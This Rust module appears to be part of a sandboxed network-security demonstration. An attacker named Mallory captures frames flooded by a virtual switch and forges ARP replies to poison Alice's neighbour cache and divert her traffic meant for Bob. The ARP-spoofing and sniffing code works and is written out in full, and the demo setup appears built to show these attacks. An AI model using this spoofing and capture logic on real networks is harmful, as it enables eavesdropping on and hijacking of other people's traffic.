//! What Mallory tries, the same way on both LANs.

use std::{net::UdpSocket, thread, time::Duration};

use cll_linux::{PacketSocket, sandbox::INTERFACE};
use cll_pki::Mac;

use super::stage::{Stage, failed};
use crate::{
    error::{Error, fail},
    neighbour,
};

const MESSAGE: &str = "the password is swordfish";

/// Linux ignores a new MAC for a neighbour that it learned less than a second ago.
const FORGERIES: usize = 15;
const FORGERY_PAUSE: Duration = Duration::from_millis(100);
const MAX_CAPTURED: usize = 1000;

/// What Mallory achieved.
#[derive(Debug)]
#[non_exhaustive]
pub struct Attacks {
    /// The message that Alice sent and Bob received.
    pub message: String,
    /// How many of their frames Mallory captured meanwhile.
    pub captured: usize,
    /// The EtherTypes of those frames.
    pub ethertypes: Vec<u16>,
    /// Whether the message was in one of them.
    pub was_read: bool,
    /// The payload of the frame that carried the message, or else of the last one to Bob.
    pub sample: Vec<u8>,
    /// How many ARP replies Mallory forged.
    pub forgeries: usize,
    /// Whose MAC Alice then had for Bob's address.
    pub resolves_to: String,
    /// Whether that was Mallory's, and Alice's next message went there.
    pub was_diverted: bool,
}

pub(super) fn attempt(stage: &mut Stage) -> Result<Attacks, Error> {
    let link = stage.mallory.namespace.netlink()?.link(INTERFACE)?;
    let tap = stage.mallory.namespace.run(|| PacketSocket::open(&link, None))??;
    let (alice, bob) = (stage.alice.udp_socket()?, stage.bob.udp_socket()?);
    alice.connect(bob.local_addr().map_err(failed)?).map_err(failed)?;

    stage.switch.set_flooding(true)?;
    let message = deliver(&alice, &bob)?;
    let (from_alice, from_bob) = (stage.alice.mac.0, stage.bob.mac.0);
    let mut frames = drain(&tap)?;
    frames.retain(|frame| frame[6..12] == from_alice || frame[6..12] == from_bob);
    stage.switch.set_flooding(false)?;

    let mut ethertypes: Vec<u16> =
        frames.iter().map(|frame| u16::from_be_bytes([frame[12], frame[13]])).collect();
    ethertypes.sort_unstable();
    ethertypes.dedup();
    let readable = frames
        .iter()
        .find(|frame| frame.windows(MESSAGE.len()).any(|text| text == MESSAGE.as_bytes()));
    let sample = readable.or_else(|| frames.iter().rfind(|frame| frame[..6] == from_bob));

    let (forgeries, believed) = forge(stage, &tap)?;
    drain(&tap)?;
    alice.send(MESSAGE.as_bytes()).map_err(failed)?;
    let to_mallory = [stage.mallory.mac.0, from_alice].concat();
    let actors = [&stage.alice, &stage.bob, &stage.mallory];
    let owner = actors.into_iter().find(|actor| Some(actor.mac) == believed);
    Ok(Attacks {
        message,
        captured: frames.len(),
        ethertypes,
        was_read: readable.is_some(),
        sample: sample.map(|frame| frame[14..].to_vec()).unwrap_or_default(),
        forgeries,
        resolves_to: owner
            .map_or("nobody".to_owned(), |actor| format!("{} ({})", actor.name, actor.mac)),
        was_diverted: drain(&tap)?.iter().any(|frame| frame.starts_with(&to_mallory)),
    })
}

fn deliver(alice: &UdpSocket, bob: &UdpSocket) -> Result<String, Error> {
    let mut received = [0; 100];
    alice.send(MESSAGE.as_bytes()).map_err(failed)?;
    let len = bob.recv(&mut received).map_err(failed)?;
    if &received[..len] != MESSAGE.as_bytes() {
        fail!("Bob received something other than what Alice sent");
    }
    Ok(String::from_utf8_lossy(&received[..len]).into_owned())
}

/// Tells Alice that Bob's address is at Mallory's MAC. Returns how often, and what she believes.
fn forge(stage: &Stage, tap: &PacketSocket) -> Result<(usize, Option<Mac>), Error> {
    let Stage { alice, bob, mallory, .. } = stage;
    let forgery = neighbour::arp_reply((mallory.mac, bob.ip), (alice.mac, alice.ip));

    let (mut netlink, mut sent, mut believed) = (alice.namespace.netlink()?, 0, None);
    while sent < FORGERIES && believed != Some(mallory.mac) {
        tap.send(&forgery)?;
        sent += 1;
        thread::sleep(FORGERY_PAUSE);
        believed = netlink.neighbour(bob.ip.into())?.map(Mac);
    }
    Ok((sent, believed))
}

fn drain(tap: &PacketSocket) -> Result<Vec<Vec<u8>>, Error> {
    let frames = std::iter::from_fn(|| tap.receive(Duration::from_millis(100)).transpose());
    Ok(frames.take(MAX_CAPTURED).collect::<Result<_, _>>()?)
}
